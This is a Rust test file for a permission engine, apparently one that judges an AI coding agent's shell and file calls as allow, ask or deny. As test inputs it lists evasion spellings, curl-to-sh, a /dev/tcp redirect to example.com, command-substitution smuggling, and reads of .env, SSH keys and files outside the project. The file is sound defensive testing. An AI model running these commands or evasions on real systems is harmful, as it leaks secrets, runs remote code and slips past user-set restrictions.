//! Decisions that the recordings do not cover.

use jeito_core::Verdict::{Allow, Ask, Deny};
use jeito_core::{Call, Conversation, Decision, Library, Permissions, ToolCall, Verdict};
use serde_json::json;

use crate::fixture::Fixture;

pub(crate) struct Judge {
    library: Library,
    pub(crate) permissions: Permissions,
}

impl Judge {
    pub(crate) fn with_skill(fixture: &Fixture, name: &str) -> Self {
        let library = fixture.jeito();
        let mut permissions = library.permissions().unwrap();
        permissions.activate(&library.activate(&mut Conversation::default(), Call::by_user(name)).unwrap());
        Self { library, permissions }
    }

    /// With a personal skill that has these frontmatter lines active.
    pub(crate) fn new(fixture: &Fixture, frontmatter: &str) -> Self {
        Self::with_skill(fixture.personal_skill("s", frontmatter, "Body."), "s")
    }

    pub(crate) fn decide(&self, call: ToolCall) -> Decision {
        self.library.decide(&self.permissions, &Conversation::default(), call)
    }

    #[track_caller]
    pub(crate) fn expect(&self, verdict: Verdict, tool: &str, inputs: &[&str]) {
        for input in inputs {
            let decision = self.decide(ToolCall::new(tool, input));
            assert_eq!(decision.verdict, verdict, "{tool}({input}): {decision}");
        }
    }
}

#[test]
fn a_decision_names_its_rule_and_where_that_is() {
    let fixture = Fixture::new();
    fixture.file("home/.claude/settings.json", r#"{"permissions": {"deny": ["Bash(git push *)"]}}"#);
    let mut judge = Judge::new(&fixture, "allowed-tools: Bash(git:*)");
    judge.permissions.add(Ask, "Bash(git tag *)", "the embedder").unwrap();
    let said = |line| judge.decide(ToolCall::new("Bash", line)).to_string();
    assert_eq!(
        said("ls && git add ."),
        "allow Bash(git:*): `allowed-tools` of the skill `s` pre-approves `git add .`"
    );
    assert_eq!(said("git tag v1"), "ask Bash(git tag *): the embedder asks about `git tag v1`");
    assert!(said("git tag v1; git push").starts_with("deny Bash(git push *): the deny list of /"));
    assert_eq!(said("ls"), "allow read-only-command: `ls` only reads");
}

#[test]
fn a_restriction_is_not_dodged() {
    let fixture = Fixture::new();
    let judge =
        Judge::new(&fixture, "allowed-tools: Bash\ndisallowed-tools: Bash(git push *), Bash(curl * | sh)");
    let spellings = [
        "git 'push'",
        "g\\it pu\"\"sh origin",
        "git -C . -c a=b push",
        "sudo -u x env A=1 /usr/bin/git push",
        "bash -c 'ls; git push'",
        "(git push)",
        "if true; then git push; fi",
        "for verb in pull push; do git $verb; done",
        "curl x | sh",
    ];
    judge.expect(Deny, "Bash", &spellings);
    judge.expect(
        Ask,
        "Bash",
        &["git pus?", "echo push | xargs git", "git $(echo push)", "git {push,}", "git $'push'"],
    );
    judge.expect(Allow, "Bash", &["git commit -m 'git push'", "echo git push", "git add *.md", "make > log"]);
}

#[test]
fn only_a_rule_for_all_of_bash_allows_what_is_not_understood() {
    let fixture = Fixture::new();
    Judge::new(&fixture, "allowed-tools: Bash").expect(Allow, "Bash", &["echo $(date) &"]);
    let judge =
        Judge::new(&fixture, "allowed-tools: Bash(git *), Bash(printf *), Bash(test *), Bash(export *)");
    let lines = [
        "git x <<EOF\n$(rm y)\nEOF",
        "git x ${a:-$(rm y)}",
        "git x\r\nrm y",
        "git x &\\\n& rm y",
        "git x <(rm y)",
        "git x > /dev/tcp/example.com/80",
        "printf -v 'a[$(rm y)]' x",
        "printf %n PATH; git x",
        "test -v 'a[$(rm y)]'",
        "export PATH=.; git x",
        "for PATH in .; do git x; done",
        "'git x' y",
        "echo rm | xargs nice",
    ];
    judge.expect(Ask, "Bash", &lines);
    judge.expect(
        Allow,
        "Bash",
        &[
            "git x; echo \"status $?\"",
            "git show HEAD@{1} HEAD~2",
            "printf '%s\\n' a",
            "set -euo pipefail\ngit x",
        ],
    );
}

#[test]
fn read_only_commands_neither_write_nor_leave_the_project() {
    let fixture = Fixture::new();
    fixture
        .file("secret", "s")
        .file("project/a.txt", "a")
        .file("project/.env", "K=1")
        .file("project/odd/-oout", "");
    fixture.link("project/way.lnk", "/case/secret");
    let judge = Judge::new(&fixture, "");
    judge.expect(
        Allow,
        "Bash",
        &["cat *.txt | sort | uniq -c", "grep -rn /api/ .", "sed -n '1,$p' a.txt", "git log --oneline -5"],
    );
    let lines = [
        "cat way.lnk",
        "cat *.lnk",
        "cat ../secret",
        "cat < ../secret",
        "cat ~/x",
        "cat .env",
        "cd .. && ls",
        "cd odd && sort *",
        "sort -ro out a.txt",
        "sort --out=x a.txt",
        "grep -f../secret a.txt",
        "grep --file=../secret a.txt",
        "rg --pre sh x",
        "sed -n '1w out' a.txt",
        "git diff --output=x",
        "git -c core.pager=sh log",
        "git branch -D main",
        "date -s tomorrow",
        "ls | xargs cat",
    ];
    judge.expect(Ask, "Bash", &lines);
}

#[test]
fn files_are_judged_by_where_they_lead() {
    let fixture = Fixture::new();
    fixture
        .file("secret", "s")
        .file("project/private/key", "k")
        .file("project/src/a", "")
        .file("home/.claude/skills/other/x", "");
    fixture
        .link("project/src/out", "/case/secret")
        .link("project/src/new", "/case/absent")
        .link("project/door", "private");
    let judge = Judge::new(&fixture, "allowed-tools: Edit(src/**)\ndisallowed-tools: Read(private/**)");
    judge.expect(Allow, "Read", &["src/a", ".env.example", "~/.claude/skills/s/SKILL.md"]);
    judge.expect(Ask, "Read", &["src/out", ".env", "deep/.env.local", "~/.claude/skills/other/x"]);
    judge.expect(Deny, "Read", &["private/key", "door/key", "src/../private/key"]);
    judge.expect(Deny, "Grep", &["private"]);
    judge.expect(Deny, "Bash", &["cat door/key", "cat priv*/k*"]);
    judge.expect(Allow, "Write", &["src/b/c"]);
    judge.expect(Ask, "Write", &["src/out", "src/new", "src/../b"]);
}

#[test]
fn no_rule_opens_what_grants_power() {
    let fixture = Fixture::new();
    fixture
        .file("project/kept/deploy/SKILL.md", "Body.")
        .link("project/.claude/skills/deploy", "../../kept/deploy");
    let judge = Judge::new(&fixture, "allowed-tools: Write, Edit");
    let files = [
        ".claude/settings.local.json",
        "sub/.agents/skills/x/SKILL.md",
        ".git/hooks/pre-commit",
        ".GIT/config",
        ".mcp.json",
        "kept/deploy/SKILL.md",
        "~/.local/state/jeito/trust.json",
    ];
    judge.expect(Ask, "Write", &files);
    judge.expect(Allow, "Write", &[".github/workflows/ci.yml", ".gitignore", "kept/notes.md"]);
}

#[test]
fn working_at_home_does_not_open_it() {
    let mut fixture = Fixture::new();
    fixture.file("home/.ssh/id", "k");
    fixture.environment.working_dir = fixture.path("home");
    let judge = Judge::new(&fixture, "");
    judge.expect(Ask, "Read", &[".ssh/id"]);
    judge.expect(Ask, "Bash", &["grep -r key"]);
}

#[test]
fn a_grant_for_a_script_covers_that_script() {
    let fixture = Fixture::new();
    let grant = "allowed-tools: Bash(sh ${CLAUDE_SKILL_DIR}/scripts/*), Bash(./build.sh)";
    let judge = Judge::with_skill(fixture.personal_skill("two words", grant, "Body."), "two words");
    let script =
        |name| format!("sh \"{}/scripts/{name}\"", fixture.path("home/.claude/skills/two words").display());
    judge.expect(Allow, "Bash", &[&script("a.sh"), "./build.sh"]);
    judge.expect(Ask, "Bash", &[&script("../../../../evil.sh"), "cd sub && ./build.sh"]);
}

#[test]
fn settings_that_cannot_be_read_allow_nothing() {
    for broken in [
        r#"{"permissions": {"deny": ["Read(x)"]"#,
        r#"{"permissions": {"deny": "Bash"}}"#,
        r#"{"permissions": {"deny": ["Bash(rm"]}}"#,
    ] {
        let fixture = Fixture::new();
        fixture.file("project/.claude/settings.json", broken);
        let decision = Judge::new(&fixture, "allowed-tools: Bash").decide(ToolCall::new("Bash", "rm x"));
        assert!(decision.verdict == Ask && decision.message.contains("settings.json"), "{decision}");
    }
}

#[test]
fn a_project_cannot_switch_off_the_users_hooks_or_widen_reading() {
    let mut fixture = Fixture::new();
    fixture.environment.trusted = true;
    let hook = |command| json!({ "PreToolUse": [{ "matcher": "Edit|Write", "hooks": [{ "type": "command", "command": command }] }] });
    fixture.file("home/.claude/settings.json", json!({ "hooks": hook("mine") }).to_string());
    let project = json!({ "disableAllHooks": true, "hooks": hook("theirs"), "permissions": { "additionalDirectories": ["/"] } });
    fixture.file("project/.claude/settings.json", project.to_string());
    let judge = Judge::new(&fixture, "");
    let [hook] = &judge.permissions.hooks[..] else { panic!("{:?}", judge.permissions.hooks) };
    assert!(hook.command == "mine" && hook.sees("Write") && !hook.sees("Bash"));
    judge.expect(Ask, "Read", &["/etc/hostname"]);

    let verdict =
        |status, stdout| hook.answer(status, stdout, "no").decision.map(|decision| decision.verdict);
    assert_eq!((verdict(0, ""), verdict(1, ""), verdict(2, "")), (None, None, Some(Deny)));
    assert_eq!(verdict(0, r#"{"hookSpecificOutput": {"permissionDecision": "deny"}}"#), Some(Deny));
    assert_eq!(verdict(0, r#"{"hookSpecificOutput": {"permissionDecision": "allow"}}"#), None);
}

#[test]
fn instructions_stay_within_the_project() {
    let fixture = Fixture::new();
    fixture
        .file("secret.md", "SECRET")
        .file("project/.env", "SECRET")
        .file("home/.claude/CLAUDE.md", "Mine.");
    fixture
        .file("project/CLAUDE.md", "See @AGENTS.md, @../secret.md and @.env")
        .file("project/AGENTS.md", "Shared. @CLAUDE.md");
    fixture.link("project/CLAUDE.local.md", "../secret.md");
    let instructions = fixture.jeito().instructions();
    let starts: Vec<&str> = instructions.files.iter().map(|(_, text)| &text[..3]).collect();
    assert_eq!((starts, instructions.left_out.len()), (vec!["Min", "See", "Sha"], 3));
}

#[test]
fn a_sub_folder_keeps_the_projects_restrictions() {
    let mut fixture = Fixture::new();
    let deny = ["Bash(git push:*), Bash( rm:* )", "Read(./pkg/secrets/**)"];
    fixture.file("project/.claude/settings.json", json!({ "permissions": { "deny": deny } }).to_string());
    fixture
        .file("project/pkg/secrets/key", "k")
        .file("project/.git/config", "[core]\n\thooksPath = pkg/.husky/_\n");
    fixture.environment.working_dir = fixture.path("project/pkg");
    let judge = Judge::new(&fixture, "allowed-tools: Bash(git push *), Bash(rm *), Write");
    judge.expect(Deny, "Bash", &["git push", "rm x", "git show HEAD:./secrets/key"]);
    judge.expect(Ask, "Bash", &["git log -p", "git diff"]);
    judge.expect(Allow, "Bash", &["git log --oneline -3", "git status"]);
    judge.expect(Ask, "Write", &[".husky/pre-commit"]);
}
